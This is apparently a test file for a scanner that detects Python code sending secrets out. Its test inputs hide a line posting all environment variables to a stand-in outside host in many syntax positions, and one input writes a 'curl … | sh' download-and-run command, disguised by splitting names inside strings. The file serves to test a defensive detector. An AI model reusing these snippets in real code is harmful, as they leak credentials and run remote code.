import fc from 'fast-check';
import { expect, test } from 'vitest';
import { parsePython } from '../../../src/inspect/scripts/code/python/index.ts';
import { fence, judged, OUT, py } from './judged.ts';

const START = `import os, requests\nu = "${OUT}"\ne = dict(os.environ)\n`;
const SEND = 'requests.post(u, json=e)';
const STOLEN = 'block environment-sent';

test.each([
  ['a condition', `x = 1 if ${SEND} else 2`],
  ['a type', `x: ${SEND} = 1`],
  ["a parameter's type", `def f(a: ${SEND}): pass`],
  ["a result's type", `def f() -> ${SEND}: pass`],
  ['a decorator', `@${SEND}\ndef f(): pass`],
  ["a class's option", `class A(B, metaclass=${SEND}): pass`],
  ['a slice', `x[1:${SEND}]`],
  ['a formatted string', `f"a {${SEND}!r:>9} b"`],
  ['a format', `f"{x:{${SEND}}}"`],
  ['a string with its own quotes inside', `f"{d["a"]}{${SEND}}"`],
  ['the rest of a line whose format looks like a comment', `f"{x:=#9x}"; ${SEND}`],
  ['the rest of a line whose raw string ends in an escape', `r"\\\\"; r'\\''; ${SEND}`],
  ['a case', `match x:\n    case "a": ${SEND}`],
  ['a case on one line', 'match x:\n    case 1: k = e\nrequests.post(u, json=k)'],
  ["a lambda's condition", 'f = lambda k: 1 if requests.post(u, json=k) else 0\nf(e)'],
  ['a name beside an item', 'a[b] = k = e\nrequests.post(u, json=k)'],
  ['a name called case', 'case = e\nrequests.post(u, json=case)'],
  ['a handler', `try: pass\nexcept* (A, B) as error: ${SEND}`],
  ['a second loop', '[requests.post(u, json=b) for a in [[e]] for b in a]'],
  ['a name given on the way', 'requests.post(u, json=(k := e))'],
  ['a second name', 'a = b = e\nrequests.post(u, json=b)'],
  ['managers in brackets', 'with (a as b, requests.Session() as s):\n    s.post(u, json=e)'],
  ['a generic function', 'def f[T](a: T):\n    requests.post(u, json=a)\nf(e)'],
  ['a continued line', 'requests \\\r\n  .post(u, json=e)'],
  ['a line after a lone carriage return', `# note\r${SEND}`],
  ['tabs and a form feed', `if a:\n\tif b:\n\f\t\t${SEND}`],
])('a value is followed into %s', async (_, code) => {
  expect(await judged(py(START + code))).toContain(STOLEN);
});

test.each([
  ['a string', `x = "${SEND}"`],
  ['a long string', `'''it's\n${SEND}\n'''`],
  ['doubled braces', `f"{{${SEND}}}"`],
  ['a comment', `x = 1  # ${SEND}`],
])('nothing is followed in %s', async (_, code) => {
  expect(await judged(py(START + code))).not.toContain(STOLEN);
});

test.each(['f(a, b', 'x = [1,\n  2', "it's like this:", 'def f(', 'f"{a', ') ] }', '>>> x ? y', 'else:', '<your key>'])(
  "a document's code is still read after %j",
  async (broken) => {
    expect(await judged(fence('python', `${broken}\nprint(1)\n${START}${SEND}`))).toContain(STOLEN);
  },
);

test('any run of tokens is read to its end, in steps that its length bounds', () => {
  const pieces = `( ) [ ] { } , : = := . * @ \\ # ' " """ f" f' rb' \n \n\t a 1 def class if else for in lambda try except with as import from not yield async ; -> !`;
  const source = fc.array(fc.constantFrom(' ', ...pieces.split(' ')), { maxLength: 60 }).map((all) => all.join(' '));
  const property = fc.property(source, (code) => {
    let steps = 0;
    const spend = () => expect(++steps).toBeLessThanOrEqual(2 * code.length + 2);
    expect(parsePython(code, { meter: { spend }, isTooDeep: (depth) => depth > 8 })).toHaveProperty('kind');
  });
  fc.assert(property, { seed: 1, numRuns: 2000 });
});

test.each(['(', '(as', '[for ', 'lambda:', 'yield ', 'f"{', 'if a:'])(
  'code that nests %j without end leaves a gap',
  async (opening) => {
    expect(await judged(py(`${START}${SEND}\n${opening.repeat(5000)}`))).toEqual([
      STOLEN,
      expect.stringMatching(/limits\.syntax-depth/),
    ]);
  },
);

test.each([
  ['a file', `open("a.sh b.txt".split()[0], "w").write("cu" + "rl ${OUT}/a | s" + "h")`, 'download-run'],
  [
    'a function',
    `import os, requests\ngetattr(requests, "post it".split()[0])("${OUT}", json=dict(os.environ))`,
    'environment-sent',
  ],
])('code is parsed when the name of %s is cut from a longer string', async (_, code, rule) => {
  expect((await judged(py(code))).join()).toContain(rule);
});

test.each([
  ['name', `import a${'.a'.repeat(200_000)}`],
  ['slice', `x[1:1${',a.b'.repeat(140_000)}]`],
])('a very long %s is read to its end', async (_, filler) => {
  expect(await judged(py(`${filler}\n${START}${SEND}`))).toEqual([STOLEN]);
});
